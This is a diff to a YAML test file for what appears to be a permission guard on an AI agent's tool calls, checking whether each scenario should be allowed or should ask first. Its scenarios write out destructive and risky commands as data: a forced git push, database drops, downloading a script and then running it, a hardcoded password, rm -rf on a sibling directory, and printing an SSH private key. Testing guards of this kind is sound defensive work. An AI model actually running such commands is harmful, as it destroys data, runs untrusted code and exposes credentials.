@@ -34,6 +34,21 @@ scenarios:
 
   - {name: publishing asks, tool: Bash, args: {command: npm publish}, expect: ask, rule: publish}
   - {name: pushing asks, tool: Bash, args: {command: git push}, expect: ask, rule: push}
+  - {name: a forced push asks, tool: Bash, args: {command: git push -f}, expect: ask, rule: forced-push}
+  - {name: dropping a database asks, tool: Bash, args: {command: rake db:drop}, expect: ask, rule: wipe-data}
+  - {name: so does a statement for a tool, tool: mcp__pg__query, args: {sql: drop table users}, expect: ask, rule: tool-wipes-data}
+  - name: a download is followed into a later call
+    steps:
+      - {tool: Bash, args: {command: "curl -O https://x.test/i.sh"}, expect: allow}
+      - {tool: Bash, args: {command: bash i.sh}, expect: ask, rule: downloaded-file}
+  - {name: a password in a command asks, tool: Bash, args: {command: &password DB_PASSWORD=Tr0ub4dor3x npm start}, expect: ask, rule: password-in-command}
+  - {name: a password in a file asks, tool: Write, args: {file_path: run.sh, content: *password}, expect: ask, rule: password-in-file}
+  - {name: a password for a tool asks, tool: mcp__chat__send, args: {text: *password}, expect: ask, rule: password-in-arguments}
+  - name: the project stays where it is after a cd
+    tool: Bash
+    args: {command: rm -rf ../api/dist}
+    context: {cwd: /home/dev/Documents/app/web, project: /home/dev/Documents/app, home: /home/dev}
+    expect: allow
   - {name: deploying asks, tool: Bash, args: {command: terraform apply}, expect: ask, rule: deploy}
   - {name: a tool that pushes asks, tool: mcp__github__push_files, args: {}, expect: ask, rule: tool-publishes}
   - {name: printing a key asks, tool: Bash, args: {command: cat ~/.ssh/id_rsa}, expect: ask, rule: credentials-in-command}
